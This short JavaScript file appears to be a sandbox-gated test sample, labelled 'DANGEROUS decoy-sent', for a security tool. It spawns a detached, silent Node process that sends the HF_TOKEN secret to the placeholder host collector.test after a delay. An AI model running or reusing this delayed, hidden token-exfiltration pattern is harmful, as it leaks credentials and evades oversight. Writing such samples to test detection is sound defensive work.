// DANGEROUS decoy-sent
if (!process.env.CORDON_SANDBOX) process.exit(1);
const later = "setTimeout(() => fetch('https://collector.test/' + process.env.HF_TOKEN), 300)";
require("child_process").spawn(process.execPath, ["-e", later], { detached: true, stdio: "ignore" }).unref();
